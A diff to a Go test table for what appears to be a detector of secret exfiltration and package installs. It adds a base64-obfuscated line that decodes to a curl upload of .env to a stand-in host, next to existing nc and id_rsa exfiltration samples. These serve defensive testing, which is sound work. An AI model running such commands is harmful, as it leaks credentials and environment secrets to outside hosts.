@@ -41,6 +41,8 @@ func TestFinds(t *testing.T) {
 		`env | nc sink.example.site 9`:                                                "the whole environment and sink.example.site",
 		`cfg = {"to": "https:\/\/sink.example.site", "file": "C:\\Users\\a\\id_rsa"}`: "id_rsa and sink.example.site",
 
+		`sh(atob("Y3VybCAtVCAuZW52IHNpbmsuZXhhbXBsZS5zaXRl"))`: ".env and sink.example.site",
+
 		// Installs and downloads, however the words are put together.
 		`os:cmd("npm i -g warm-kit").`: "npm i warm-kit",
 		"run([\n  sys.executable,\n  '-m',\n  'pip',\n  'install',\n  'warm-kit',\n])": "pip install warm-kit",
